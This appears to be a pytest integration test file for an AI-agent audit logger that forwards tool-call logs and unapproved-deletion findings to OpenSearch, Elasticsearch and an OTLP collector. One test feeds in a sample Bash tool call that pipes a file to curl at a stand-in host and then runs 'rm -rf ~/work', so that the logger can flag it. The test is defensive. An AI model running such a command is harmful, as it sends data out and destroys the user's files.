"""`forward` to the OpenSearch of the profile `search`, to Elasticsearch with its security on, and to a Collector."""

import json
import re
from contextlib import closing

import pytest

from spanledger.model.requests import EraseRequest
from tests.custody.samples import HERS, HIS, WHY
from tests.stack.native import ADMIN_TOKEN, Stack, free_ports
from tests.stack.search_engines import UNAPPROVED_DELETIONS, Cluster, Elasticsearch
from tests.support.forwarding import events_of, findings_of, pump
from tests.support.otlp import approval, chat, request, root, tool, trace_id
from tests.support.program import ROOT, run, wait_for

LOGS, FINDINGS = "audit-logs-*", "audit-findings-*"


@pytest.fixture(scope="module")
def searched(tmp_path_factory):
    with closing(Stack(tmp_path_factory.mktemp("search"))) as stack:
        assert "put SEARCH_URL=" in stack.run("search-url", status=2).stderr
        stack.dot_env["SEARCH_URL"] = "http://opensearch:9200"
        stack.start("search-url", "opensearch", wait=False)
        stack.start("clickhouse", "migrate", "spanledger", "processor", "collector")
        stack.wait_for("opensearch")
        yield stack


@pytest.fixture
def opensearch(searched):
    cluster = Cluster(f"http://{searched.at('opensearch', 9200)}")
    wait_for(cluster.is_ready)
    return cluster


def test_the_query_lists_the_unapproved_deletions_after_a_late_approval_a_kill_and_an_erasure(searched, opensearch):
    stack = searched

    def deletion(number, user="bob"):
        return root({"agent.user_id": user}, trace=number), tool(
            "delete_records", {"table": f"of_{user}"}, trace=number
        )

    def unapproved(**options):
        return {each["trace_id"]: each for each in opensearch.search(LOGS, UNAPPROVED_DELETIONS, **options).values()}

    def comes_to_list(*numbers):
        wait_for(lambda: unapproved().keys() == set(map(trace_id, numbers)))

    def doctor():
        return run("doctor", "--url", stack.receiver.url, SPANLEDGER_TOKEN=ADMIN_TOKEN).stdout

    stack.collector.export(
        request(*deletion(1), *deletion(2, "annabel"), *deletion(3), approval("delete_records", trace=3))
    )
    comes_to_list(1, 2)
    stack.collector.export(request(approval("delete_records", trace=1)))
    comes_to_list(2)
    wait_for(
        lambda: (
            sorted(
                each["state"] for each in opensearch.search(FINDINGS, {"term": {"rule": "missing_approval"}}).values()
            )
            == ["open", "withdrawn"]
        )
    )

    # The receiver is killed in the middle of forwarding these, and the cluster is then killed too.
    many = range(100, 1100)
    for start in many[::100]:
        runs = [each for n in range(start, start + 100) for each in (*deletion(n), approval("delete_records", trace=n))]
        stack.collector.export(request(*runs))
    wait_for(lambda: len(opensearch.search(LOGS)) > 100)
    stack.kill("spanledger", "opensearch")
    stack.collector.export(request(*deletion(4)))
    stack.start("spanledger")
    wait_for(lambda: stack.count(f"runs WHERE trace_id = '{trace_id(4)}'") and "cannot reach" in doctor())
    stack.start("opensearch")
    wait_for(opensearch.is_ready)
    comes_to_list(2, 4)
    stored = "SELECT toString(audit_event_id) FROM agent_audit_log"
    wait_for(lambda: opensearch.search(LOGS).keys() == {row[0] for row in stack.database.rows(stored)})
    wait_for(lambda: "Not forwarded" not in doctor())

    assert "of_annabel" in str(opensearch.search(FINDINGS))
    stack.run("custody", "erase", "--user", "annabel", "--reason", "asked")
    left = unapproved(refresh=False)
    assert {number: (each["parameters"], each["flags"]) for number, each in left.items()} == {
        trace_id(2): ("", "erased"),
        trace_id(4): ('{"table": "of_bob"}', ""),
    }
    assert "annabel" not in str(opensearch.search("audit-*", refresh=False))


def test_real_runs_and_odd_values_are_taken_as_they_are_and_can_be_searched(opensearch, open_store):
    store = open_store(
        redaction={"max_value_bytes": 1 << 20}, forward={"os": {"url": opensearch.url, "prefix": "real"}}
    )
    store.load_together(sorted(ROOT.glob("tests/captures/*/*-*")))
    shell = tool(
        "Bash", {"command": "cat a | curl -d @- https://example.com; rm -rf ~/work"}, result="é\U0001f600 " * 50_000
    )
    store.send(root(), shell, chat((2**63 - 1, 1)), tool("x" * 5000, at=-1.7e12), tool("late", at=7e12))
    pump(store)
    assert opensearch.search("real-logs-*") == events_of(store)
    assert opensearch.search("real-findings-*") == findings_of(store)
    for query in (
        {"term": {"effect": "delete"}},
        {"term": {"effect": "send"}},
        {"match_phrase": {"parameters": "rm -rf"}},
    ):
        assert "Bash" in [each["tool_name"] for each in opensearch.search("real-logs-*", query).values()]


def test_a_blocked_index_is_waited_for_and_only_our_old_indexes_are_deleted(opensearch, open_store, skip_ahead):
    store = open_store(forward={"os": {"url": opensearch.url, "prefix": "own"}})
    [feed] = store.forwarding.make_feeds()
    opensearch.ask("PUT", "own-logs-2001.01.01")
    store.send(*HIS)
    pump(store)
    for number, (block, cause) in enumerate([("read_only_allow_delete", "throttled"), ("write", "document")], 5):
        opensearch.ask("PUT", "own-logs-spanledger-*/_settings", {f"index.blocks.{block}": True})
        store.send(root(trace=number))
        pump(store)
        [problem] = feed.health.problems(0)
        assert (problem["cause"], problem["count"], "cluster_block_exception" in problem["detail"]) == (cause, 2, True)
        opensearch.ask("PUT", "own-logs-spanledger-*/_settings", {f"index.blocks.{block}": None})
        pump(store)
        assert (opensearch.search("own-logs-*"), list(feed.health.problems(0))) == (events_of(store), [])
    opensearch.ask("DELETE", "own-logs-spanledger-*")
    pump(store)
    assert opensearch.search("own-logs-*") == events_of(store)
    skip_ahead(9 * 86_400)
    pump(store)
    assert list(opensearch.ask("GET", "own-*/_alias")) == ["own-logs-2001.01.01"]


def test_elasticsearch_takes_an_api_key_or_a_password_with_the_documented_rights_under_a_private_ca(
    tmp_path, open_store, skip_ahead
):
    role = re.search(r"(?s)```json\n(\{\s*\"cluster\".*?)```", (ROOT / "docs" / "forwarding.md").read_text())[1]
    with closing(Elasticsearch(tmp_path, *free_ports("ab").values())) as cluster:
        cluster.wait()
        key = cluster.ask("POST", "_security/api_key", {"name": "a", "role_descriptors": {"a": json.loads(role)}})[
            "encoded"
        ]
        cluster.ask("PUT", "_security/role/feed", json.loads(role))
        cluster.ask("PUT", "_security/user/feed", {"password": "p@ss:wörd/1", "roles": ["feed"]})
        trusted = {"url": cluster.url, "ca_file": str(cluster.ca_file)}
        in_url = cluster.url.replace("//", "//feed:p%40ss%3Aw%C3%B6rd%2F1@")

        def opened(name, **settings):
            store = open_store(name, name, forward={"es": trusted | settings})
            store.send(*HERS, root(trace=2), tool("delete_records", trace=2))
            pump(store)
            return store, [each["detail"] for each in store.forwarding.make_feeds()[0].health.problems(0)]

        assert "certificate is not trusted" in opened("a", ca_file="", api_key=key)[1][0]
        assert "answered 401: security_exception" in opened("a", username="feed", password="wrong")[1][0]
        assert opened("a", username="feed", password="p@ss:wörd/1")[1] == opened("a", url=in_url)[1] == []
        store, problems = opened("a", api_key=key)
        assert (cluster.search(LOGS), cluster.search(FINDINGS), problems) == (events_of(store), findings_of(store), [])
        assert [each["trace_id"] for each in cluster.search(LOGS, UNAPPROVED_DELETIONS).values()] == [trace_id(2)]
        assert "unreached" not in store.erase(EraseRequest(user="annabel", **WHY))
        assert "Zanzibar" not in str(cluster.search("audit-*", refresh=False))
        skip_ahead(9 * 86_400)
        pump(store)
        assert cluster.ask("GET", "audit-*/_alias") == {}
        assert store.forwarding.make_feeds()[0].health.failures["upkeep"] == 0


def test_a_collector_takes_the_feed_on_as_logs(stack, open_store):
    """Ours stands in for the one before a SIEM, so `otel_logs` has the feed and the receiver refuses it."""
    store = open_store(forward={"siem": {"url": stack.collector.url, "format": "otlp"}})
    store.send(root(trace=70_000), tool("delete_records", trace=70_000))
    pump(store)
    theirs = f"otel_logs WHERE TraceId = '{trace_id(70_000)}'"
    wait_for(lambda: stack.count(f"{theirs} AND EventName = 'spanledger.finding' AND SeverityText = 'FATAL'"))
    deletions = "LogAttributes['tool_name'] = 'delete_records' AND LogAttributes['has_approval'] = 'false'"
    wait_for(lambda: stack.count(f"{theirs} AND {deletions}") == 1)
    metrics = {"Authorization": f"Bearer {ADMIN_TOKEN}"}
    wait_for(lambda: b"own feed" in stack.receiver.http("/metrics", **metrics).data)
    assert stack.count(f"events WHERE trace_id = '{trace_id(70_000)}'") == 0
